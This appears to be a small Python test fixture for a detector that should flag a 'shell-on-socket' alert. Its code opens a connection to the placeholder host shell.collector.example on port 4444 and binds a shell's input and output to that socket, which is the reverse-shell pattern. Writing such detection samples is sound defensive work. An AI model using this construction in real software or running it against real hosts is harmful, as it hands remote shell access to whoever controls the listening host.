# expect: alert shell-on-socket
# evidence: shell.collector.example
import socket
import subprocess


def run(server):
    with socket.create_connection(("shell.collector.example", 4444)) as peer:
        subprocess.run(["sh", "-c", "exit"], stdin=peer, stdout=peer)
